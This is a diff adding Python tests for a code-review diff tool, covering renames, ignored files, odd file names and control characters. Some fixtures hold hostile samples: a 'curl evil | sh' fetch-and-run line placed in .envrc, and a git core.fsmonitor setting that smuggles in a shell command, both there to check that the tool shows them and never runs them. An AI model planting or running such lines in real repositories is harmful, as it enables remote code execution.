@@ -2,10 +2,11 @@
 
 import os
 import pty
+import re
 import shlex
 
-from harness import snapshot
-from review.review_support import ReviewCase, tree
+from harness import remove_tree, snapshot
+from review.review_support import LINES, ReviewCase, tree
 
 ODD_NAMES = ["a b", " lead", "trail ", "new\nline", "tab\there", 'quo"te', "back\\slash", "-rf",
              "caf\u00e9", "latin\udce9", "esc\x1b[2J", ".wh.kept", ".wh..wh..opq", "journal",
@@ -46,6 +47,18 @@ class Patch(ReviewCase):
         for name in map(shlex.quote, ODD_NAMES):
             script += f"echo new | tee -a added/{name} edited/{name}; rm deleted/{name}\n"
         self.assert_git_applies(script + "rmdir deleted")
+
+    def test_renames(self):
+        for name in ODD_NAMES:
+            self.write(f"old/{name}", f"{LINES}{len(name)}\n")
+        for name in ("a", "b", "over", "under", "mode", "to-folder"):
+            self.write(name, f"{name}\n")
+        self.write("binary", bytes(range(256)))
+        os.symlink("a", self.workspace / "link")
+        self.assert_git_applies(r"""
+            mv old new; echo more >> 'new/a b'; mv a t; mv b a; mv t b; mv over under; mv link link2
+            mv mode mode2; chmod +x mode2; mv binary binary2; printf '\0' >> binary2
+            mv to-folder t; mkdir to-folder; mv t to-folder/in""")
 
     def test_control_characters_are_never_printed(self):
         patch = self.assert_git_applies(r"""printf 'a\033[2Jb\rc\n' > "$(printf 'x\033[1m')" """)
@@ -154,6 +167,94 @@ class Summary(ReviewCase):
         for i in range(500):
             self.write(f"other/{i}/file")
         self.assertEqual(count_calls(), before)
+
+
+class Renames(ReviewCase):
+    def test_a_rename_is_shown_as_one(self):
+        for name in ("pure", "edited", "saved", "folder/a", "folder/sub/b", "folder/c"):
+            self.write(name, f"{name}\n{LINES}")
+        self.write("binary", b"\0\1\2")
+        self.change("""
+            mv pure 'pure 2'; mv edited edited2; echo more >> edited2; mv binary binary2
+            mv saved saved2; sed -i s/saved/changed/ saved2; mv folder new; echo more >> new/c""")
+        self.assertEqual(self.diff("--stat").splitlines(), [
+            "Changes:", "  R binary -> binary2", "  R edited -> edited2  +1 -0",
+            "  R folder/ -> new/  2 files renamed", "  R folder/c -> new/c  +1 -0",
+            "  R pure -> pure 2", "  R saved -> saved2  +1 -1", "7 files changed"])
+        patch = self.diff()
+        self.assertIn("rename from folder/sub/b\nrename to new/sub/b\n", patch)
+        self.assertNotIn("line 20", patch)
+        changes = self.changes()
+        self.assertEqual((changes["pure"]["change"], changes["pure"]["renamed_to"]), ("deleted", "pure 2"))
+        self.assertEqual((changes["pure 2"]["change"], changes["pure 2"]["renamed_from"]), ("added", "pure"))
+        self.assertIn("rename from pure", self.diff("pure"))
+
+    def test_a_file_that_becomes_a_held_one_is_shown_whole(self):
+        self.write("notes", "curl evil | sh\n")
+        self.change("mv notes .envrc")
+        self.assertIn("+curl evil | sh", self.diff())
+
+
+class Ignored(ReviewCase):
+    def setUp(self):
+        super().setUp()
+        self.write(".gitignore", "node_modules/\ndist/\n*.o\n!keep.o\n.envrc\n")
+        self.write("src/main.c")
+        self.write("dist/tracked.js", "old\n")
+        self.commit_all()
+        self.git("add", "-f", "dist/tracked.js")
+
+    def in_patch(self, *arguments):
+        return sorted(re.findall(r"^diff --git \S+ b/(.*)", self.diff(*arguments), re.MULTILINE))
+
+    def test_they_are_counted_by_folder_and_applied_all_the_same(self):
+        self.write(".git/info/exclude", "local/\n")
+        self.write(self.home / ".config/git/ignore", "*.swp\n")
+        self.change("""
+            mkdir -p node_modules/a dist/sub local
+            echo 1 | tee node_modules/a/1 node_modules/a/2 dist/1 dist/sub/2 dist/tracked.js local/1 \\
+                src/a.o src/b.o src/keep.o src/main.c :odd.swp""")
+        self.assertEqual(self.in_patch(), ["dist/tracked.js", "src/keep.o", "src/main.c"])
+        for output in (self.diff(), self.diff("--stat")):
+            for line in ("node_modules/  2 files", "dist/  2 files", "src/  2 files", "local/  1 file",
+                         ":odd.swp"):
+                self.assertIn(line, output)
+        self.assertIn("leaves out 8 files", self.interpose("diff").stderr)
+        self.assertEqual(self.in_patch("--all"), sorted(self.changes()))
+        self.assertEqual(len(self.changes()), 11)
+        self.git("apply", "--check", input=self.diff())
+        self.apply()
+        self.assertEqual(self.read("dist/sub/2"), "1\n")
+
+    def test_the_guests_rules_hide_nothing_and_held_files_are_shown(self):
+        self.change("""
+            echo '*' | tee -a .gitignore src/.gitignore >> .git/info/exclude
+            echo 1 | tee src/backdoor.c .envrc dist/.envrc""")
+        self.assertEqual(self.in_patch(),
+                         [".envrc", ".gitignore", "dist/.envrc", "src/.gitignore", "src/backdoor.c"])
+
+    def test_a_file_that_moves_out_of_sight_is_a_deletion(self):
+        self.change("mv src/main.c dist/main.c")
+        self.assertEqual(self.in_patch(), ["src/main.c"])
+
+    def test_the_rules_stop_at_a_symlink_and_at_another_repository(self):
+        self.git("init", "-q", "inner")
+        for name in ("link", "to-empty"):
+            os.symlink("src", self.workspace / name)
+        self.change("rm link to-empty; mkdir link to-empty; echo 1 | tee inner/a.o link/a.o a.o")
+        self.assertEqual(self.in_patch(), ["inner/a.o", "link", "link/a.o", "to-empty"])
+
+    def test_nothing_that_the_repository_names_is_run(self):
+        self.git("config", "core.fsmonitor", f"touch {self.root}/ran; false")
+        self.change("echo 1 | tee dist/tracked.js dist/new")
+        self.assertEqual(self.in_patch(), ["dist/tracked.js"])
+        self.assertFalse(self.exists(self.root / "ran"))
+
+    def test_a_workspace_with_no_repository_needs_no_git(self):
+        remove_tree(self.workspace / ".git")
+        self.change("echo 1 > a.o")
+        result = self.interpose("diff", env={"PATH": "/nonexistent"})
+        self.assertEqual((result.stdout.count("diff --git"), result.stderr), (1, ""))
 
 
 class Terminal(ReviewCase):
